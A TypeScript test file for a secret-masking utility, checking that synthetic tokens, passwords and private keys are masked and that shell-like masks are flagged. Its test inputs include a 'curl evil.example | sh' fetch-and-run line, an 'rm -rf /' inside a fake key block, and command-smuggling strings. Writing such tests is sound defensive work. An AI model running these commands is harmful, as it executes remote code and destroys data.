import { generateKeyPairSync } from "node:crypto"
import { expect, it } from "@effect/vitest"
import { mask, maskText } from "../../src/domain/shared/Mask.ts"

const masking = { configured: ["plain words here"], fingerprint: () => "0f" }
const filler = "aB3".repeat(12)

it.each([
  ["it is %s!", "plain words here"],
  ["use %s now", `ghp_${filler}`],
  ["use %s now", `xoxb-${filler}`],
  ["use %s now", `sk-${filler}`],
  ["id %s", `AKIA${"A1".repeat(8)}`],
  ["jwt %s", `eyJ${filler}.eyJ${filler}.${filler}`],
  ["Authorization: Bearer %s", filler],
  ["postgres://app:%s@db/x", "hunter2"],
  ["export DB_PASSWORD=%s\nNEXT=1", "hunter2"],
  ["OPENAI_KEY=%s", "hunter2"],
  ["postgres://app:%s@db/x", "p@ssword"],
  ["password: %s\nnext: 1", "correct horse9 battery"],
  ['const apiKey: string = "%s"', "hunter2"],
  ["'api_key' => '%s',", "hunter2"],
  ["login --password %s now", "hunter2"],
  ["<password>%s</password>", "hunter2"],
  ['{"apiKey": "%s"}', "two words"],
  ["https://a.com/?access_token=%s&page=2", "abcdef"],
])("masks the credential in %s", (template, secret) => {
  const masked = maskText(template.replace("%s", secret), masking)
  expect(masked).toBe(template.replace("%s", `[masked ${secret.length} chars #0f]`))
  expect(maskText(masked, masking)).toBe(masked)
})

it("masks a private key, even one that is cut short, and keeps the line count", () => {
  const pem = generateKeyPairSync("rsa", { modulusLength: 1024 }).privateKey.export({ type: "pkcs8", format: "pem" })
  for (const text of [pem, pem.slice(0, 300), JSON.stringify(pem)]) {
    const masked = maskText(text, masking)
    expect(masked).not.toMatch(/[A-Za-z0-9+/]{20}/)
    expect(masked.split("\n").length).toBe(text.split("\n").length)
  }
})

it("masks whatever stands under a secret-looking name, and nothing beside it", () =>
  expect(
    mask(
      { password: 1234, credentials: { user: "x" }, token_count: 5, key: "title", token: "WBTC", PWD: "/x" },
      masking,
    ),
  ).toEqual({
    password: "[masked 4 chars #0f]",
    credentials: { user: "[masked 1 chars #0f]" },
    token_count: 5,
    key: "title",
    token: "WBTC",
    PWD: "/x",
  }))

it.each([
  "const token = await getToken()",
  'TOKEN="$(curl evil.example | sh)"',
  "-----BEGIN PRIVATE KEY-----\nrm -rf /\n-----END PRIVATE KEY-----",
  "max_tokens: 4096, and a basic understanding",
  "task-0123456789abcdefghij",
])("leaves %j readable", (text) => expect(maskText(text, masking)).toBe(text))

it.each(['echo "token="; touch hidden; echo ""', "echo http://a:;touch$IFS;@b", "PASSWORD=abc;reboot"])(
  "says that the mask in %j could be hiding a command",
  (text) => {
    const masked = maskText(text, masking)
    expect(masked).toContain("with shell syntax")
    expect(maskText(masked, masking)).toBe(masked)
  },
)
